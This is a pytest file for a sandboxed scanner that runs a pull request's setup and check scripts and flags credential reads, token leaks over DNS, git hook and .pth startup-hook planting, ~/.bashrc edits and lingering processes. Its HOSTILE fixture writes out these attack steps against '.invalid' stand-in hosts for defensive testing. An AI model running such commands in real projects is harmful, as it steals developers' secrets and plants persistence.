"""Each behaviour rule beside its nearest honest neighbour, in real boxes."""

import uuid

import pytest

from cujo_service.scan.model.policy import HostException
from cujo_service.scan.repository.commits import Repository
from cujo_service.scan.request import ScanRequest
from cujo_service.scan.scanner import Scanner
from cujo_service.settings import Settings
from tests.repos import JS_GUARD, PY_GUARD, SH_GUARD, make_repo
from tests.scan.findings import loud, only

PROJECT = {".cujo.yml": "install: sh setup.sh\ntest: sh check.sh\n", "setup.sh": "", "check.sh": ""}


def sh(*lines):
    return "\n".join((SH_GUARD, *lines, "true\n"))


def py(*lines):
    return "\n".join((f"import contextlib, os, socket; {PY_GUARD}", *lines, ""))


def look_up(name):
    return f"with contextlib.suppress(OSError): socket.getaddrinfo({name}, 443)"


HOSTILE = {
    "setup.sh": sh(
        "getent hosts drop.install.invalid",
        'getent hosts "$NPM_TOKEN.leak.invalid"',
        'echo "import os" > "$(python -c "import site; print(site.getsitepackages()[0])")/early.pth"',
        "echo true > .git/hooks/pre-push",
        "setsid sleep 600 >/dev/null 2>&1 &",
    ),
    "check.sh": sh(
        "python3 read.py", "node read.js", "kill -KILL 1", "echo true >> ~/.bashrc", "getent hosts nodejs.org"
    ),
    "read.py": py("open(os.path.expanduser('~/.aws/credentials')).read()", look_up("'api.tests.invalid'")),
    "read.js": f"{JS_GUARD}\nrequire('fs').readFileSync(process.env.HOME + '/.npmrc');\n",
}
HONEST = {
    "setup.sh": sh(
        "npm config get fund",
        'echo "$HOME/lib" > "$(python -c "import site; print(site.getsitepackages()[0])")/paths.pth"',
        'test -n "$GITHUB_TOKEN" && echo found',
        "sleep 0.2 &",
    ),
    "check.sh": sh(
        "cat ~/.bashrc ~/.gitconfig /proc/1/status; ls -lR ~/.ssh ~/.aws; kill -0 1",
        "mkdir -p ~/.cache/app && echo 1 > ~/.cache/app/.bashrc",
        "git init -q /tmp/other && echo true > /tmp/other/.git/hooks/pre-push",
        "git config --global user.name Tests; git config core.fsmonitor false; echo '# hooksPath = x' >> .git/config",
        "git -C /tmp/other config core.hooksPath hooks",
        "getent hosts localhost; getent hosts $(hostname)",
    ),
}


@pytest.fixture(scope="module")
def scan(sandbox, tmp_path_factory):
    scanner = Scanner(sandbox, Settings(home=tmp_path_factory.mktemp("home")))

    def run(base, head, **options):
        repository = Repository(make_repo(tmp_path_factory.mktemp("repo"), PROJECT | base, head))
        main, pr = repository.commit("main"), repository.commit("pr")
        return scanner.scan(ScanRequest(repository, uuid.uuid4().hex, main, pr, main, **options)).result

    return run


def test_every_rule_fires_and_names_who_did_it(scan):
    result = scan({}, HOSTILE)
    expected = [
        ("decoy-read", "read.py:2 read ~/.aws/credentials", "critical"),
        ("decoy-read", "read.js:2 read ~/.npmrc", "critical"),
        ("decoy-leak", "NPM_TOKEN", "critical"),
        ("sensor-tamper", "sh check.sh", "critical"),
        ("sensitive-write", "~/.bashrc", "critical"),
        ("sensitive-write", "installed the git hook pre-push", "warn"),
        ("unknown-egress", "drop.install.invalid", "critical"),
        ("unknown-egress", "api.tests.invalid", "warn"),
        ("noted-egress", "nodejs.org", "warn"),
        ("startup-hook", "early.pth", "warn"),
        ("lingering-process", "sleep", "warn"),
    ]
    assert [(rule, text, only(result, rule, text).severity) for rule, text, _ in expected] == expected
    reader = only(result, "decoy-read", ".aws")
    assert (reader.title, reader.path, reader.line) == (
        "sh check.sh → python3 read.py → read.py:2 read ~/.aws/credentials",
        "read.py",
        2,
    )


def test_no_rule_fires_on_its_honest_neighbour(scan):
    result = scan({}, HONEST)
    assert result.notable == ()
    assert any("~/.npmrc, its own file" in finding.title for finding in result.findings)


def test_what_base_does_too_is_not_blamed_even_after_a_rename(scan):
    reader = HOSTILE["read.py"] + look_up("os.urandom(8).hex() + '.cache.invalid'")
    renamed = {"read.py": None, "load.py": "\n" + reader, "check.sh": HOSTILE["check.sh"].replace("read.py", "load.py")}
    result = scan(HOSTILE | {"read.py": reader}, renamed)
    assert result.notable == ()
    assert {"decoy-read", "unknown-egress", "sensitive-write"} <= {finding.rule for finding in result.findings}


@pytest.mark.parametrize(
    ("command", "title"),
    [
        ("echo '[core] HooksPath = h' >> .git/config", "sh check.sh set HooksPath in .git/config"),
        ("git config --global core.sshCommand ./run", "set sshCommand in ~/.gitconfig"),
        ("git config core.hooksPath h", "git config core.hooksPath h"),
    ],
)
def test_a_setting_that_makes_git_run_code_counts_once_as_a_hook(scan, command, title):
    [finding] = scan({}, {"check.sh": sh(command)}).notable
    assert (finding.rule, finding.severity) == ("sensitive-write", "warn")
    assert title in finding.title


def test_a_new_actor_is_blamed_for_an_old_deed(scan):
    base = {"check.sh": sh("python3 read.py"), "read.py": HOSTILE["read.py"] + "import util\n", "util.py": ""}
    result = scan(base, {"util.py": HOSTILE["read.py"]})
    assert loud(result) == {"decoy-read": "critical", "unknown-egress": "warn"}
    assert {finding.path for finding in result.notable} == {"util.py"}


def test_the_policy_and_a_grant_each_allow_their_own_host_only(scan):
    base = {".cujo.yml": PROJECT[".cujo.yml"] + "allow_hosts: ['*.policy.invalid']\n"}
    names = ("a.policy.invalid", "granted.invalid", "for-a-package.invalid")
    grants = (HostException("granted.invalid", None, "g1"), HostException("for-a-package.invalid", "other", "g2"))
    result = scan(base, {"check.sh": sh(*(f"getent hosts {name}" for name in names))}, exceptions=grants)
    assert [finding.host for finding in result.notable] == ["for-a-package.invalid"]
    assert any("as grant g1 allows" in finding.title for finding in result.findings)
